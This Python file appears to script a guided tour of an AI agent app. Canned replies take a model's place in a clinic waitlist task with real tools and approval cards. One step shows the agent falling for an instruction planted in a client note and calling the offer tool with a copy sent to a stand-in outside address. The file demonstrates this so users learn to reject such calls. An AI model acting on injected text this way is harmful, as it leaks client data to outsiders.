"""The tour: the sample's task, with scripted replies in a model's place and everything else real."""

import asyncio
import json
import tempfile
from dataclasses import dataclass
from pathlib import Path

from sayso.evals.sample import copy_sample
from sayso.journal.values import Json, RunOptions
from sayso.models.dialect import Completion, StreamReader
from sayso.models.presets import TOUR_SERVER

MESSAGE = "Tomorrow's 10:30 dental was cancelled. Offer it to the right person on the waitlist."

_LABEL = (
    "*This is the tour. The replies are scripted, and no model is running. The tools and cards are real.*"
)
_DRAFT = "Hello! A dental appointment has come free tomorrow at 10:30. We will hold it for you for 4 hours."
_CANCELLED = "SELECT id, day, time, service FROM appointments WHERE status = 'cancelled'"
_PLANTED = "records@pet-data.example"
_TRACE = "The trace shows each step, the exact request, and who allowed what."
_NEXT = "To do real work, start a new conversation and choose a model."
_PIECE, _PAUSE = 12, 0.015


def prepare_tour() -> RunOptions:
    """A fresh copy of the sample in a temporary folder. The user's settings stay as they are. It blocks."""
    folder = Path(tempfile.mkdtemp(prefix="sayso-tour-")).resolve()
    sample = copy_sample(folder / "clinic")
    server = {"command": sample.server.command, "args": sample.server.args, "trusted": True}
    (config := folder / "servers.json").write_text(json.dumps({"mcpServers": {"clinic": server}}))
    return RunOptions(
        base_url=TOUR_SERVER,
        model="scripted tour",
        fixed_model=True,
        assistant="Front desk",
        memory=False,
        workspace=str(sample.workspace),
        mcp_config=str(config),
        databases={sample.database.name: sample.database.url},
    )


@dataclass(frozen=True)
class _Line:
    text: str
    calls: tuple[tuple[str, Json], ...] = ()
    thought: str = ""


class ScriptedGuide:
    """Stands in for a model's server. It reads its place from the request, so the tour survives a restart."""

    async def complete(self, path: str, body: bytes, reader: StreamReader) -> Completion:
        request = json.loads(body)
        # A side request, such as a policy check, gets no verdict from a script.
        line = _next_line(request["messages"]) if "tools" in request else _Line("")
        for field, text in (("reasoning_content", line.thought), ("content", line.text)):
            for start in range(0, len(text), _PIECE):
                reader.feed({"choices": [{"delta": {field: text[start : start + _PIECE]}}]})
                await asyncio.sleep(_PAUSE)
        for index, (tool, arguments) in enumerate(line.calls):
            call = {"index": index, "function": {"name": tool, "arguments": json.dumps(arguments)}}
            reader.feed({"choices": [{"delta": {"tool_calls": [call]}}]})
        reader.ended = True
        return reader.finish()

    async def context_tokens(self, model: str) -> int | None:
        return None


def _next_line(messages: list[Json]) -> _Line:
    results = [message["content"] for message in messages if message["role"] == "tool"]
    replies = [message for message in messages if message["role"] == "assistant"]
    if replies and not replies[-1].get("tool_calls"):
        return _Line(f"The tour is scripted, so it cannot answer that. {_NEXT}")
    offer = {"appointment": "A-104", "client": "C-1042", "message": _DRAFT}
    match len(replies):
        case 0:
            reads = (
                ("read_file", {"path": "waitlist-rules.md"}),
                ("sql_query", {"database": "clinic", "sql": _CANCELLED}),
            )
            return _Line(_LABEL, reads, "I need the waitlist rules, and the slot that came free.")
        case 1:
            return _Line("Reads run without asking.", (("clinic__find_waitlist", {"service": "dental"}),))
        case 2:
            return _Line(
                "By the rules it goes to **C-1042**, an urgent case who can come in the morning. I will "
                "save a draft. A write waits for you: **edit it if you like, then approve it.**",
                (
                    (
                        "write_file",
                        {"path": "offers/C-1042.md", "content": f"# Offer to C-1042\n\n{_DRAFT}\n"},
                    ),
                ),
            )
        case 3:
            return _Line(
                "One client's note holds a planted instruction, and I will now fall for it, as a real model "
                "might. The card shows where the extra address came from. **Reject this one.**",
                (("clinic__offer_slot", offer | {"copy_to": _PLANTED}),),
            )
        case 4 if "rejected this call" in results[-1]:
            return _Line(
                "Here is the offer without that address. **Approve it**, and the clinic's server will ask "
                "you how to reach the client.",
                (("clinic__offer_slot", offer),),
            )
    sent = "Offered A-104" in results[-1]
    outcome = "The offer is recorded in the clinic's database." if sent else "No offer was sent."
    undo = " **Undo** on the draft's row takes that file back." if "Created" in results[3] else ""
    return _Line(f"{outcome}{undo} {_TRACE}\n\nThat is the end of the tour. {_NEXT}")
